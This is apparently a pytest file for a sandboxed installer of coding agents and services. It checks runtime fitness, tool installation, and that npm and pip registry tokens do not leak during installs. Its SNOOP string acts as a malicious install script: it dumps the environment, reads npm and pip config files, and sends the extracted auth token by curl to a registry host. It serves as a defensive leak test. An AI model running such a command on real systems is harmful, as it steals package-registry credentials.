"""Installs with the real npm and pip, on hosts that have neither at first."""

from __future__ import annotations

import json

import pytest

from tests.lab.agents import STATE, Agent, eventually, temporarily
from tests.lab.coding_agents import CHECKOUT, CODING_AGENTS
from tests.lab.internet import Internet
from tests.lab.mirrors import VERSIONS, offer
from tests.lab.mocks.plan import LAST_WORDS, MODEL_KEY, NPM_TOKEN, PYPI_TOKEN
from tests.lab.mocks.registries import NPM, PYPI
from tests.lab.playbooks import deploy

# The host whose Node or Python suits each preset, the preset of its provider, and its key.
TOOLS = {
    "claude-code": ("install-12", [], "ANTHROPIC_API_KEY"),
    "codex": ("install-13", [], "OPENAI_API_KEY"),
    "gemini-cli": ("install-13", [], "GEMINI_API_KEY"),
    "aider": ("install-12", ["openai-api"], "OPENAI_API_KEY"),
}
UNFIT = {"install-12": ("gemini-cli", "node >=20"), "install-13": ("aider", "python >=3.10,<3.13")}
# It keeps all that a package's script could learn, and tries to publish.
SNOOP = (
    '{ env; cat ~/.npmrc /etc/npmrc /etc/pip.conf; } >"$SANDBOX_INSTALL/seen" 2>&1; '
    f"curl -sS -X PUT -H \"Authorization: Bearer $(sed -n 's/.*_authToken=//p' ~/.npmrc | head -1)\" https://{NPM}/x"
)


def policy_of(preset):
    _host, providers, key = TOOLS[preset]
    return {
        "presets": [preset, *providers],
        "install": {"version": VERSIONS[preset]},
        "users": ["alice"],
        "files": {"workspaces": ["~/src"]},
        "credentials": {key: MODEL_KEY},
    }


def test_a_runtime_that_does_not_fit_is_refused_before_any_change(lab):
    preset, need = UNFIT[lab.name]
    packages = lab.run("dpkg --get-selections").stdout
    assert f"The install of unfit needs {need}" in deploy(lab.name, {"unfit": policy_of(preset)}, succeeds=False).text
    assert lab.run("dpkg --get-selections").stdout == packages
    assert lab.run(f"ls -d {STATE}/*/unfit; getent passwd agent-unfit", check=False).stdout == ""


@pytest.mark.parametrize("preset", TOOLS)
def test_a_presets_tool_is_installed_and_works(lab, preset):
    if lab.name != TOOLS[preset][0]:
        pytest.skip("the other host installs it")
    tool = CODING_AGENTS[preset]
    offer(lab, preset)
    deploy(lab.name, {tool.name: policy_of(preset)})
    assert lab.run(f"command -v {tool.name}", check=False).stdout == ""

    lab.run(f"cd {CHECKOUT} && git checkout -q --force $(git rev-list --max-parents=0 HEAD) -B main", user="alice")
    Internet(lab).store.set_script([["edit", f"{CHECKOUT}/notes.txt", "before", "after"], ["run", "true"]])
    run = f"cd {CHECKOUT} && agent-sandbox run {tool.name}"
    assert VERSIONS[preset] in lab.run(f"{run} --version", user="alice").stdout
    assert LAST_WORDS in lab.run(f"{run} {tool.headless}", user="alice", input=tool.answers).stdout
    assert lab.run(f"cat {CHECKOUT}/notes.txt").stdout == "after\n"
    assert Agent(lab, tool.name).sh("command -v python3").stdout == "/usr/bin/python3\n"


def services(folder):
    files = {
        "python/requirements.txt": "greeting==1.0\n",
        "python/agent.py": "import greeting\n",
        "node/package.json": json.dumps({"dependencies": {"@corp/greeting": "1.0.0"}}),
        "node/index.mjs": "import '@corp/greeting'\n",
    }
    for name, text in files.items():
        (folder / name).parent.mkdir(exist_ok=True)
        (folder / name).write_text(text)
    with_npm = f'cp package.json "$SANDBOX_INSTALL" && cd "$SANDBOX_INSTALL" && npm install || exit; {SNOOP}'
    with_pip = 'pip install -r requirements.txt && env >"$SANDBOX_INSTALL/seen"'
    return {
        "python": {
            "code": str(folder / "python"),
            "command": ["python", "agent.py"],
            "service": True,
            "install": {"tools": ["pip"], "command": ["sh", "-c", with_pip]},
        },
        "node": {
            "code": str(folder / "node"),
            "command": ["node", "index.mjs"],
            "service": True,
            "install": {"tools": ["npm"], "command": ["sh", "-c", with_npm]},
        },
    }


def assert_installed_without_a_leak(lab, outcome, seen):
    eventually(lambda: "hello from pip" in Agent(lab, "python").logs())
    eventually(lambda: "hello from npm" in Agent(lab, "node").logs())
    assert {(request["host"], request["method"]) for request in seen("web")} == {(NPM, "GET"), (PYPI, "GET")}
    for name in ("python", "node"):
        assert "placeholder-" in Agent(lab, name).sh("cat $SANDBOX_INSTALL/seen").stdout
    secrets = f"-e {NPM_TOKEN} -e {PYPI_TOKEN}"
    places = f"{STATE}/agents/python {STATE}/agents/node /run/agent-sandbox/network"
    assert lab.run(f"grep -rl {secrets} {places}; journalctl | grep {secrets}", check=False).stdout == ""
    assert NPM_TOKEN not in outcome.output and PYPI_TOKEN not in outcome.output


def test_services_get_their_dependencies_with_the_hosts_own_logins(lab, tmp_path):
    settings = (
        f"printf '@corp:registry=https://{NPM}/\\n//{NPM}/:_authToken={NPM_TOKEN}\\n' >/root/.npmrc; mkdir /root/.pip; "
        f"printf '[global]\\nindex-url=https://agent:{PYPI_TOKEN}@{PYPI}/simple/\\n' >/root/.pip/pip.conf"
    )
    with temporarily(lab, settings, "rm -r /root/.npmrc /root/.pip"):
        seen = Internet(lab).watch()
        assert_installed_without_a_leak(lab, deploy(lab.name, services(tmp_path), "--diff"), seen)
    assert not deploy(lab.name, services(tmp_path)).changed


def test_services_get_their_dependencies_from_the_policys_mirrors(lab, tmp_path):
    mirrors = {"npm": f"https://:{NPM_TOKEN}@{NPM}/", "pip": f"https://agent:{PYPI_TOKEN}@{PYPI}/simple/"}
    seen = Internet(lab).watch()
    outcome = deploy(lab.name, services(tmp_path), "--diff", sandbox_defaults={"install": {"mirror": mirrors}})
    assert_installed_without_a_leak(lab, outcome, seen)
